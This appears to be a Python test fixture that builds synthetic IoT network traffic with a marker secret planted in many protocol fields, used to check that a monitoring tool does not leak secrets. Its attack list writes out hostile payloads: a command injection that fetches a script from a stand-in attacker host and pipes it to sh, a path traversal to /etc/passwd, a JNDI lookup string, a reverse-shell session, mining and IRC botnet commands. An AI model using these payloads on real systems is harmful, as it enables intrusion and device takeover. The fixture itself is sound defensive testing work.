"""Traffic with a marked string wherever a secret may stand, and another wherever a name does."""

import base64
import itertools
import struct

from redshank.synthetic.conversations import Connection, datagrams
from redshank.synthetic.example import CAMERA, HUB, ROUTER, START
from redshank.synthetic.packets import BROADCAST, Host, dhcp
from tests import dns_messages as dns
from tests.sensors.content import hellos

SECRET, NAME = b"QzSecret42", b"qznamed"
STRANGER, CLOUD = Host("203.0.113.66"), Host("198.51.100.20")
# How each is sent, and what comes back. % stands for the secret, and ~ for the name.
_WEB_REQUEST = (
    b"POST http://%:%@~.example/%/x?%=%#% HTTP/1.1\r\nHost: ~.example\r\nUser-Agent: ~/1.0 (%)\r\n"
    b"Cookie: %=%\r\nReferer: http://a.example/%\r\nX-Token: %\r\nContent-Length: 36\r\n"
    b"Content-Type: application/x-www-form-urlencoded\r\n\r\nuser=%&password=%&"
)
_WEB_RESPONSE = b"HTTP/1.1 302 %\r\nSet-Cookie: %=%\r\nLocation: /%\r\nContent-Length: 10\r\n\r\n%"
_ORDINARY = [
    (80, _WEB_REQUEST, _WEB_RESPONSE),
    (80, b"GET / HTTP/1.1\r\nHost: %:%@/%?%\r\n\r\n", b"HTTP/1.1 400 Bad\r\n\r\n"),
    (554, b"DESCRIBE rtsp://%:%@192.168.1.10/% RTSP/1.0\r\nCSeq: 1\r\n\r\n", b"RTSP/1.0 401 No\r\n\r\n"),
    (21, b"", b"220 FTP %\r\n", b"USER %\r\n", b"331 %\r\n", b"PASS %\r\n", b"230 %\r\n", b"RETR %\r\n"),
    (23, b"", b"\xff\xfd\1login: ", b"%\r\n", b"Password: ", b"%\r\n", b"%\r\n# ", b"cat /%\r\n"),
    (22, b"SSH-2.0-%\r\n", b"SSH-2.0-%\r\n"),
    (502, b"\0\1\0\0\0\x11\1\x10\0\0\0\5\x0a%", b"\0\1\0\0\0\6\1\x10\0\0\0\5"),
    (502, b"\0\2\0\0\0\6\1\3\0\0\0\5", b"\0\2\0\0\0\x0d\1\3\x0a%"),
    (1883, b"\x10\x2e\0\4MQTT\4\xc2\0\x3c\0\n%\0\n%\0\n%", b"\x20\2\0\0", b"\x30\x16\0\n%%"),
    (9000, b"%", b"%"),
]
_DATAGRAMS = [
    (5683, b"\x40\3\0\1\xba%\x4a%\xff%", b"\x60\x44\0\1\xff%"),
    (69, b"\0\1%\0octet\0", None),
    (
        1900,
        b"NOTIFY * HTTP/1.1\r\nHOST: 239.255.255.250:1900\r\nLOCATION: http://a/%\r\nUSN: %\r\n\r\n",
        None,
    ),
]
_ATTACKS = [
    (STRANGER, CAMERA, 80, b"GET /%?ip=1;wget+http://203.0.113.66/%+-O-|sh HTTP/1.1\r\nCookie: %\r\n\r\n"),
    (STRANGER, HUB, 80, b"GET /%/../../../../etc/passwd HTTP/1.1\r\n\r\n", b"root:%:0:0:root:/:/bin/sh\n"),
    (STRANGER, HUB, 80, b"GET / HTTP/1.1\r\nX-Api: ${jndi:ldap://%.example/%}\r\n\r\n"),
    (
        CAMERA,
        STRANGER,
        80,
        b"GET /% HTTP/1.0\r\n\r\n",
        b"HTTP/1.0 200 OK\r\n\r\n\x7fELF\1\1\1" + bytes(9) + b"%",
    ),
    (CAMERA, STRANGER, 4444, b"root@%:/% # ", b"id; ls %\n", b"uid=0(root) gid=0(%)\nroot@%:/% # "),
    (
        CAMERA,
        STRANGER,
        3333,
        b'{"id":1,"method":"mining.authorize","params":["%","%"]}\n',
        b'{"result":true}\n',
    ),
    (
        CAMERA,
        STRANGER,
        6667,
        b"NICK %\r\nUSER % 0 0 :%\r\nJOIN #%\r\n",
        b":a PRIVMSG #% :!udp 192.0.2.1 80\r\n",
    ),
    (STRANGER, HUB, 1883, b"\x10\x16\0\4MQTT\4\2\0\x3c\0\n%", b"\x20\2\0\0", b"\x82\x13\0\1\0\n%\0\0\1#\0"),
    (STRANGER, HUB, 502, b"\0\1\0\0\0\x11\1\x10\0\0\0\5\x0a%", b"\0\1\0\0\0\6\1\x10\0\0\0\5"),
    *[(STRANGER, HUB, 21, b"", b"220 FTP\r\n", b"USER %\r\n", b"331 \r\n", b"PASS %\r\n", b"530 %\r\n")] * 40,
]


def marked_packets(secret=SECRET):
    def fill(text):
        return text and text.replace(b"%", secret).replace(b"~", NAME)

    name, packets, numbers = f"{NAME.decode()}.example", [], itertools.count()
    # Letters and digits are Base64 too, so the secret is part of the password as it stands.
    pair = base64.b64encode(SECRET + b":a") + secret[:8]
    login = b"GET / HTTP/1.1\r\nAuthorization: Basic " + pair + b"\r\n\r\n"
    hello = hellos.hello_with(hellos.browser_extensions(name) | {0x23: secret})
    no_name = hellos.records(hellos.client_hello(f"{secret.decode()}@a.example/{secret.decode()}"))
    talks = [(CAMERA, HUB, port, *map(fill, turns)) for port, *turns in _ORDINARY]
    talks += [
        (CAMERA, HUB, 80, login),
        (CAMERA, CLOUD, 443, hellos.records(hello)),
        (HUB, CLOUD, 443, no_name),
    ]
    talks += [(client, server, port, *map(fill, turns)) for client, server, port, *turns in _ATTACKS]
    for (client, server, port, *turns), number in zip(talks, numbers, strict=False):
        talk = Connection(START + 10 + number, client, 41_000 + number, server, port).open()
        for turn, payload in enumerate(turns):
            (talk.answer if turn % 2 else talk.ask)(payload)
        packets += talk.close().packets

    texts = dns.record(dns.TXT, dns.strings(b"key=" + secret))
    exchanges = [(HUB, port, fill(request), fill(reply)) for port, request, reply in _DATAGRAMS]
    exchanges += [
        (ROUTER, 53, dns.query(name), dns.response(name, dns.address(CLOUD.ip))),
        (ROUTER, 53, dns.query(name, dns.TXT), dns.response(name, texts, kind=dns.TXT)),
        (CLOUD, 443, hellos.initial(hellos.crypto(hellos.client_hello(name))), None),
    ]
    for (server, port, request, reply), number in zip(exchanges, itertools.count(), strict=False):
        packets += datagrams(START + 1 + number, CAMERA, 42_000 + number, server, port, request, reply)
    service = dns.record(
        dns.TXT, dns.strings(b"md=" + NAME, b"pw=" + secret), f"{NAME.decode()}._hap._tcp.local"
    )
    packets += datagrams(
        START, CAMERA, 5353, Host("224.0.0.251"), 5353, dns.message(0x8400, answers=[service])
    )
    for sender, port, options in (
        (CAMERA, 68, {60: NAME, 77: secret}),
        (ROUTER, 67, {67: secret, 252: secret}),
    ):
        extra = b"".join(struct.pack("BB", code, len(value)) + value for code, value in options.items())
        message = dhcp(CAMERA, name=NAME, ack=sender is ROUTER)[:-1] + extra + b"\xff"
        packets += datagrams(START, sender, port, BROADCAST, 67 + 68 - port, message)
    return sorted(packets + dns.echo(START, CAMERA, STRANGER, secret * 5))


def holds(output, mark):
    """In any letter case, or in the encodings that the outputs and the traffic have."""
    output = output if isinstance(output, bytes) else output.encode()
    forms = [mark, mark.hex().encode(), base64.b64encode(mark)[:8]]
    # Without its zeros, wide text is plain text.
    return any(form.lower() in output.lower().replace(b"\0", b"") for form in forms)
